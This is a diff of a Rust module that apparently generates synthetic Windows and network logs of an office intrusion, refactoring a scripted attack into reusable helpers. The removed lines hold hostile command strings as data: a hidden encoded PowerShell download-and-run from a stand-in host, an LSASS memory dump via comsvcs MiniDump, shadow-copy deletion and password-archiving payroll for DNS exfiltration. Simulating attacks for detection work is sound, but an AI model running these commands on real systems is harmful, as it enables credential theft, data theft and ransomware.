@@ -1,147 +1,267 @@
-//! The intrusion in the office network, from one workstation to the file server.
+//! What programs do on the workstations, on the file server and between them.
 
-use crate::clock::at;
-use crate::company::{FILE_SERVER, FINANCE, Machine};
+use std::ops::Range;
+
+use crate::clock::Time;
+use crate::company::{Machine, Staff};
+use crate::draw::{BASE32, HEX, random_text};
 use crate::formats::network::Answer;
-use crate::formats::random_text;
-use crate::formats::windows::{
-    Action, Audit, OUTLOOK, POWERSHELL, Process, SERVICES_EXE, WORD, encoded_command,
-};
+use crate::formats::windows::{Action, Audit, LSASS, OUTLOOK, Process, SERVICES_EXE, system32};
 use crate::script::Script;
 
-const CONTROL_NAME: &str = "api.cdn-sync.example";
-const CONTROL_ADDRESS: &str = "203.0.113.99";
-const VICTIM: Machine = FINANCE.workstation;
-
-const IMPLANT: Process<'static> = Process {
-    machine: VICTIM,
-    account: FINANCE.account,
-    image: r"C:\Users\finance01\AppData\Roaming\SyncHelper\synchelper.exe",
-};
-const SERVER_IMPLANT: Process<'static> = Process {
-    machine: FILE_SERVER,
-    account: "SYSTEM",
-    image: r"C:\Windows\updsvc.exe",
-};
-
-pub(super) fn run_macro(script: &mut Script) {
-    script.attack(at(9, 12), "macro-powershell");
-    let outlook = Process {
-        image: OUTLOOK,
-        ..IMPLANT
-    };
-    let document = r"C:\Users\finance01\Downloads\Invoice-20417.docm";
-    script.sysmon(outlook, Action::CreatesFile(document));
+/// Saves a mail's attachment, and opens it in `program`.
+pub(crate) fn open_attachment<'a>(
+    script: &mut Script<'_>,
+    staff: &'a Staff,
+    program: &'a str,
+    name: &str,
+) -> Process<'a> {
+    let (outlook, document) = (
+        staff.runs(OUTLOOK),
+        staff.path(&format!(r"Downloads\{name}")),
+    );
+    script.sysmon(outlook, Action::CreatesFile(&document));
     script.pause(8);
-    let word = script.start(outlook, WORD, &format!("/n \"{document}\""));
+    let opened = script.start(outlook, program, &format!("/n \"{document}\""));
     script.pause(14);
-    let download = format!(
-        "Invoke-WebRequest https://{CONTROL_NAME}/s.bin -OutFile {0}; Start-Process {0}",
-        IMPLANT.image
-    );
-    let arguments = format!("-nop -w hidden -enc {}", encoded_command(&download));
-    let powershell = script.start(word, POWERSHELL, &arguments);
-    script.dns(VICTIM, CONTROL_NAME, Answer::Address(CONTROL_ADDRESS));
-    script.sysmon(powershell, Action::Connects(CONTROL_ADDRESS, 443));
-    script.sysmon(powershell, Action::CreatesFile(IMPLANT.image));
-    script.start(powershell, IMPLANT.image, "");
+    opened
 }
 
-pub(super) fn persist(script: &mut Script) {
-    script.attack(at(9, 15), "implant-persistence");
-    let task = format!(
-        "/create /sc onlogon /tn SyncHelperUpdate /tr {}",
-        IMPLANT.image
-    );
-    script.start(IMPLANT, r"C:\Windows\System32\schtasks.exe", &task);
-    let key = r"HKU\S-1-5-21-1004336348-1177238915-682003330-1131\Software\Microsoft\Windows\CurrentVersion\Run\SyncHelperUpdate";
-    script.sysmon(IMPLANT, Action::SetsRegistry(key, IMPLANT.image));
+pub(crate) fn connect(script: &mut Script<'_>, process: Process<'_>, site: &Machine) {
+    script.dns(process.machine, &site.name, Answer::Address(&site.address));
+    script.sysmon(process, Action::Connects(&site.address, 443));
 }
 
-pub(super) fn beacon(script: &mut Script) {
-    let start = at(9, 16);
-    script.attack(start, "https-beacon");
-    for call in 0..96 {
-        script.go_to(start.plus_millis(call * 300_000));
+pub(crate) fn download_and_run(
+    script: &mut Script<'_>,
+    process: Process<'_>,
+    site: &Machine,
+    image: &str,
+) {
+    connect(script, process, site);
+    script.sysmon(process, Action::CreatesFile(image));
+    script.start(process, image, "");
+}
+
+/// The program has itself started by a scheduled task.
+pub(crate) fn schedule(script: &mut Script<'_>, program: Process<'_>, when: &str, name: &str) {
+    let task = format!("/create /sc {when} /tn {name} /tr {}", program.image);
+    script.start(program, &system32("schtasks"), &task);
+}
+
+/// The program has itself started at each logon of the account with this relative id.
+pub(crate) fn set_run_key(
+    script: &mut Script<'_>,
+    program: Process<'_>,
+    account_id: u32,
+    name: &str,
+) {
+    let domain = &script.company.domain_sid;
+    let key =
+        format!(r"HKU\{domain}-{account_id}\Software\Microsoft\Windows\CurrentVersion\Run\{name}");
+    script.sysmon(program, Action::SetsRegistry(&key, program.image));
+}
+
+pub(crate) struct Polling {
+    pub(crate) start: Time,
+    pub(crate) calls: u32,
+    pub(crate) period_millis: u32,
+    /// The most by which a call is late.
+    pub(crate) jitter_millis: u32,
+    pub(crate) sent: Range<u64>,
+    pub(crate) received: Range<u64>,
+}
+
+/// Calls a site again and again. Sysmon logs only some of the calls, and none on Linux.
+pub(crate) fn poll(
+    script: &mut Script<'_>,
+    (machine, program): (&Machine, Option<Process<'_>>),
+    site: &Machine,
+    polling: &Polling,
+) {
+    for call in 0..polling.calls {
+        let late = match polling.jitter_millis {
+            0 => 0,
+            most => script.rng.u32(..most),
+        };
+        script.go_to(
+            polling
+                .start
+                .plus_millis(call * polling.period_millis + late),
+        );
         if call % 12 == 0 {
-            script.dns(VICTIM, CONTROL_NAME, Answer::Address(CONTROL_ADDRESS));
-            script.sysmon(IMPLANT, Action::Connects(CONTROL_ADDRESS, 443));
+            match program {
+                Some(program) => connect(script, program, site),
+                None => script.dns(machine, &site.name, Answer::Address(&site.address)),
+            }
         }
-        let (sent, received) = (script.rng.u64(610..640), script.rng.u64(220..250));
-        script.flow(VICTIM, (CONTROL_ADDRESS, 443), sent, received);
+        let sent = script.rng.u64(polling.sent.clone());
+        let received = script.rng.u64(polling.received.clone());
+        script.flow(machine, (&site.address, 443), sent, received);
     }
 }
 
-pub(super) fn dump_credentials(script: &mut Script) {
-    script.attack(at(10, 2), "lsass-dump");
-    let dump = r"C:\Windows\Temp\diag.dmp";
-    let arguments = format!(r"C:\Windows\System32\comsvcs.dll, MiniDump 712 {dump} full");
-    let rundll = script.start(IMPLANT, r"C:\Windows\System32\rundll32.exe", &arguments);
-    let lsass = r"C:\Windows\System32\lsass.exe";
-    script.sysmon(rundll, Action::OpensProcess(lsass, "0x1fffff"));
-    script.sysmon(rundll, Action::CreatesFile(dump));
+pub(crate) fn dump_memory(
+    script: &mut Script<'_>,
+    parent: Process<'_>,
+    (tool, arguments): (&str, &str),
+    target: &str,
+    dump: &str,
+) {
+    let tool = script.start(parent, tool, arguments);
+    script.sysmon(tool, Action::OpensProcess(target, "0x1fffff"));
+    script.sysmon(tool, Action::CreatesFile(dump));
 }
 
-pub(super) fn scan(script: &mut Script) {
-    script.attack(at(10, 31), "smb-sweep");
-    for host in 1..=60 {
-        let received = if matches!(host, 10 | 20) { 60 } else { 0 };
-        script.flow(VICTIM, (&format!("10.20.0.{host}"), 445), 66, received);
+/// The antivirus looks up a file's hash at its maker's, and inspects LSASS.
+pub(crate) fn check_reputation(
+    script: &mut Script<'_>,
+    antivirus: Process<'_>,
+    domain: &str,
+    access: &str,
+) {
+    let name = format!(
+        "{}.reputation.{domain}",
+        random_text(&mut script.rng, HEX, 40)
+    );
+    script.dns(antivirus.machine, &name, Answer::Text("TXT 5 clean"));
+    script.sysmon(antivirus, Action::OpensProcess(LSASS, access));
+}
+
+/// Tries ports on each host of the servers' network. Only the servers named in `live` answer.
+pub(crate) fn sweep(
+    script: &mut Script<'_>,
+    from: &Machine,
+    (hosts, ports): (impl IntoIterator<Item = u32>, &[u16]),
+    live: &[&Machine],
+    gap_seconds: u32,
+) {
+    for host in hosts {
+        let address = format!("{}.{host}", script.company.server_network);
+        let answers = live.iter().any(|server| server.address == address);
+        for &port in ports {
+            script.flow(from, (&address, port), 66, if answers { 60 } else { 0 });
+        }
+        script.pause(gap_seconds);
     }
 }
 
-pub(super) fn move_to_file_server(script: &mut Script) {
-    script.attack(at(11, 4), "remote-service");
-    let logon = Audit::NetworkLogon {
-        account: "svc-backup",
-        from: VICTIM,
-        package: "NTLM",
-    };
-    script.security(FILE_SERVER, logon);
-    script.flow(VICTIM, (FILE_SERVER.address, 445), 412_880, 6_140);
-    let kernel = Process {
-        image: "System",
-        ..SERVER_IMPLANT
-    };
-    script.sysmon(kernel, Action::CreatesFile(SERVER_IMPLANT.image));
-    let services = Process {
-        image: SERVICES_EXE,
-        ..SERVER_IMPLANT
-    };
-    let key = r"HKLM\System\CurrentControlSet\Services\Updater\ImagePath";
-    script.sysmon(services, Action::SetsRegistry(key, SERVER_IMPLANT.image));
-    script.start(services, SERVER_IMPLANT.image, "");
+pub(crate) struct RemoteService<'a> {
+    pub(crate) account: &'a str,
+    pub(crate) from: &'a Machine,
+    pub(crate) package: &'a str,
+    pub(crate) name: &'a str,
+    pub(crate) image: &'a str,
+    /// The bytes that the copy sends, and those that it receives.
+    pub(crate) bytes: (u64, u64),
+    /// The arguments of the `cmd.exe` that the service starts.
+    pub(crate) command: &'a str,
+}
+
+/// Copies a program to the file server, and starts it there as a service.
+pub(crate) fn install_service(script: &mut Script<'_>, service: &RemoteService<'_>) {
+    let &RemoteService {
+        account,
+        from,
+        package,
+        name,
+        image,
+        bytes,
+        command,
+    } = service;
+    let server = &script.company.file_server;
+    script.security(
+        server,
+        Audit::NetworkLogon {
+            account,
+            from,
+            package,
+        },
+    );
+    script.flow(from, (&server.address, 445), bytes.0, bytes.1);
+    script.sysmon(server.runs("System"), Action::CreatesFile(image));
+    let key = format!(r"HKLM\System\CurrentControlSet\Services\{name}\ImagePath");
+    script.sysmon(server.runs(SERVICES_EXE), Action::SetsRegistry(&key, image));
+    let started = script.start(server.runs(SERVICES_EXE), image, "");
     script.pause(45);
-    let survey = r#"/c whoami & net group "Domain Admins" /domain > C:\Windows\Temp\o.txt"#;
-    script.start(SERVER_IMPLANT, r"C:\Windows\System32\cmd.exe", survey);
+    script.start(started, &system32("cmd"), command);
 }
 
-pub(super) fn exfiltrate_over_dns(script: &mut Script) {
-    script.attack(at(14, 22), "dns-exfiltration");
-    let archive = r"C:\ProgramData\p.7z";
-    let arguments = format!(r"a -mx9 -pchangeme {archive} D:\Shares\Finance\Payroll\*");
-    let archiver = script.start(SERVER_IMPLANT, r"C:\ProgramData\7za.exe", &arguments);
-    script.sysmon(archiver, Action::CreatesFile(archive));
+pub(crate) fn archive(
+    script: &mut Script<'_>,
+    parent: Process<'_>,
+    (tool, arguments): (&str, &str),
+    file: &str,
+) {
+    let archiver = script.start(parent, tool, arguments);
+    script.sysmon(archiver, Action::CreatesFile(file));
     script.pause(180);
-    for part in 0..120 {
-        let data = random_text(&mut script.rng, b"abcdefghijklmnopqrstuvwxyz234567", 56);
-        let name = format!("{data}.{part}.t.ns-relay.example");
-        script.dns(FILE_SERVER, &name, Answer::Text("TXT 2 ok"));
+}
+
+/// Sends data in the first label of numbered queries for names under `zone`.
+pub(crate) fn send_over_dns(
+    script: &mut Script<'_>,
+    from: &Machine,
+    (zone, answer): (&str, Answer<'_>),
+    parts: u32,
+    label_length: usize,
+) {
+    for part in 0..parts {
+        let data = random_text(&mut script.rng, BASE32, label_length);
+        script.dns(from, &format!("{data}.{part}.{zone}"), answer);
         script.pause(4);
     }
 }
 
-pub(super) fn encrypt_files(script: &mut Script) {
-    script.attack(at(21, 40), "ransomware");
-    let vssadmin = r"C:\Windows\System32\vssadmin.exe";
-    script.start(SERVER_IMPLANT, vssadmin, "delete shadows /all /quiet");
-    script.pause(10);
-    for share in ["Finance", "Legal", "Sales"] {
-        for number in 1..=12 {
-            let file = format!(r"D:\Shares\{share}\report-{number:03}.xlsx.locked");
-            script.sysmon(SERVER_IMPLANT, Action::CreatesFile(&file));
+/// Writes a copy of some reports of each share under `root` with a further extension, and a note.
+pub(crate) fn rewrite_reports(
+    script: &mut Script<'_>,
+    program: Process<'_>,
+    (root, reports): (&str, Range<u32>),
+    (extension, note): (&str, &str),
+    gap_seconds: u32,
+) {
+    for share in script.company.shares {
+        for number in reports.clone() {
+            let file = format!(r"{root}\{share}\report-{number:03}.xlsx.{extension}");
+            script.sysmon(program, Action::CreatesFile(&file));
+            script.pause(gap_seconds);
         }
-        let note = format!(r"D:\Shares\{share}\HOW-TO-RESTORE.txt");
-        script.sysmon(SERVER_IMPLANT, Action::CreatesFile(&note));
+        script.sysmon(
+            program,
+            Action::CreatesFile(&format!(r"{root}\{share}\{note}")),
+        );
     }
+}
+
+/// The backup logs on to the file server, archives the shares and sends them to `vault`.
+pub(crate) fn back_up(
+    script: &mut Script<'_>,
+    agent: &str,
+    vault: &Machine,
+    (sent, received): (u64, u64),
+) {
+    let company = script.company;
+    let (server, account) = (&company.file_server, company.backup_account.as_str());
+    script.security(
+        server,
+        Audit::NetworkLogon {
+            account,
+            from: &company.domain_controller,
+            package: "Kerberos",
+        },
+    );
+    let backup = Process {
+        account,
+        ..server.runs(agent)
+    };
+    script.start(backup, &system32("vssadmin"), "create shadow /for=D:");
+    script.start(
+        backup,
+        r"C:\Program Files\7-Zip\7z.exe",
+        r"a E:\Backup\shares.7z D:\Shares",
+    );
+    script.pause(900);
+    script.dns(server, &vault.name, Answer::Address(&vault.address));
+    script.flow(server, (&vault.address, 443), sent, received);
 }
